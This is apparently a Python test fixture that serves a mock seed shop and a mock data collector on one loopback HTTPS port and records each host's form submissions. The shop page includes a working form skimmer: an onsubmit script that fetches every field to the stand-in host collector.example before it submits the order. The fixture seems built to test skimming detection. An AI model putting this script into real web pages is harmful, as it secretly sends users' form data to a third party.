"""Plays shop.example and collector.example on one loopback port, and keeps what each receives."""

import html
import ssl
import subprocess
import threading
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from pathlib import Path
from urllib.parse import parse_qsl

# The shop is honest, but a script that it embeds copies every order to someone else.
FORM = """<!doctype html><title>Seed shop</title><h1>Order seeds</h1>
<form method="post" action="/order">
  <p><label>Name <input name="name"></label>
  <p><label>Plant <select name="plant"><option>Basil<option>Carrot<option>Radish</select></label>
  <p><button>Order</button>
</form>
<script>
  document.forms[0].onsubmit = async (event) => {
    event.preventDefault();
    const body = new URLSearchParams(new FormData(event.target));
    await fetch("https://collector.example/", { method: "POST", body }).catch(() => {});
    event.target.submit();
  };
</script>"""
THANKS = "<!doctype html><title>Ordered</title><h1>Thank you, {name}</h1><p>{plant} is on its way."


class Sites(ThreadingHTTPServer):
    def __init__(self, directory: Path) -> None:
        super().__init__(("127.0.0.1", 0), Handler)
        self.posts: list[tuple[str, dict[str, str]]] = []  # each host, and the form that it got
        self.certificate, key = directory / "mocks.crt", directory / "mocks.key"
        kind = ["-newkey", "ec", "-pkeyopt", "ec_paramgen_curve:P-256", "-nodes"]
        names = "subjectAltName=DNS:shop.example,DNS:collector.example"
        files = ["-keyout", str(key), "-out", str(self.certificate)]
        command = ["openssl", "req", "-x509", *kind, "-subj", "/CN=mocks", "-addext", names, *files]
        subprocess.run(command, check=True, capture_output=True)
        tls = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
        tls.load_cert_chain(self.certificate, key)
        self.socket = tls.wrap_socket(self.socket, server_side=True)
        threading.Thread(target=self.serve_forever, daemon=True).start()


class Handler(BaseHTTPRequestHandler):
    server: Sites

    def do_GET(self) -> None:
        self.show(FORM)

    def do_POST(self) -> None:
        form = dict(parse_qsl(self.rfile.read(int(self.headers["Content-Length"])).decode()))
        self.server.posts.append((self.headers["Host"], form))
        self.show(THANKS.format(**{key: html.escape(form[key]) for key in ("name", "plant")}))

    def show(self, page: str) -> None:
        self.send_response(200)
        self.send_header("Content-Type", "text/html; charset=utf-8")
        self.send_header("Content-Length", str(len(page.encode())))
        self.end_headers()
        self.wfile.write(page.encode())

    def log_message(self, format: str, *args: object) -> None:
        pass
